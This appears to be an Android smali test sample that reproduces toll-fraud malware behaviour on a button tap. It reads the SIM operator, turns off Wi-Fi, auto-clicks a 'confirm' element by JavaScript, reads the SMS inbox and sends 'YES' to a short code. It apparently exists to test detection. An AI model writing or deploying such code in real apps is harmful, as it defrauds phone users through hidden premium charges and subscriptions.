# Does what toll_fraud.smali does, on a tap.
#| <activity android:name=".Main">
#|   <intent-filter>
#|     <action android:name="android.intent.action.MAIN"/>
#|     <category android:name="android.intent.category.LAUNCHER"/>
#|   </intent-filter>
#| </activity>

.class public Lapp/test/Main;
.super Landroid/app/Activity;
.implements Landroid/view/View$OnClickListener;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/app/Activity;-><init>()V
  return-void
.end method

.method public onCreate(Landroid/os/Bundle;)V
  .locals 1
  new-instance v0, Landroid/widget/Button;
  invoke-direct {v0, p0}, Landroid/widget/Button;-><init>(Landroid/content/Context;)V
  invoke-virtual {v0, p0}, Landroid/view/View;->setOnClickListener(Landroid/view/View$OnClickListener;)V
  return-void
.end method

.method public onClick(Landroid/view/View;)V
  .locals 8
  const-class v0, Landroid/telephony/TelephonyManager;
  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v0
  check-cast v0, Landroid/telephony/TelephonyManager;
  invoke-virtual {v0}, Landroid/telephony/TelephonyManager;->getSimOperator()Ljava/lang/String;
  const-class v0, Landroid/net/wifi/WifiManager;
  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v0
  check-cast v0, Landroid/net/wifi/WifiManager;
  const/16 v1, 0
  invoke-virtual {v0, v1}, Landroid/net/wifi/WifiManager;->setWifiEnabled(Z)Z
  new-instance v0, Landroid/webkit/WebView;
  invoke-direct {v0, p0}, Landroid/webkit/WebView;-><init>(Landroid/content/Context;)V
  const-string v1, "javascript:document.getElementById('confirm').click()"
  invoke-virtual {v0, v1}, Landroid/webkit/WebView;->loadUrl(Ljava/lang/String;)V
  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v1
  const-string v2, "content://sms/inbox"
  invoke-static {v2}, Landroid/net/Uri;->parse(Ljava/lang/String;)Landroid/net/Uri;
  move-result-object v2
  const/16 v3, 0
  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
  move-result-object v0
  invoke-interface {v0, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
  move-result-object v0
  invoke-static {}, Landroid/telephony/SmsManager;->getDefault()Landroid/telephony/SmsManager;
  move-result-object v2
  const-string v3, "00000"
  const/16 v4, 0
  const-string v5, "YES"
  const/16 v6, 0
  const/16 v7, 0
  invoke-virtual/range {v2 .. v7}, Landroid/telephony/SmsManager;->sendTextMessage(Ljava/lang/String;Ljava/lang/String;Ljava/lang/String;Landroid/app/PendingIntent;Landroid/app/PendingIntent;)V
  new-instance v0, Lcom/google/android/gms/ads/InterstitialAd;
  invoke-direct {v0, p0}, Lcom/google/android/gms/ads/InterstitialAd;-><init>(Landroid/content/Context;)V
  invoke-virtual {v0}, Lcom/google/android/gms/ads/InterstitialAd;->show()V
  return-void
.end method
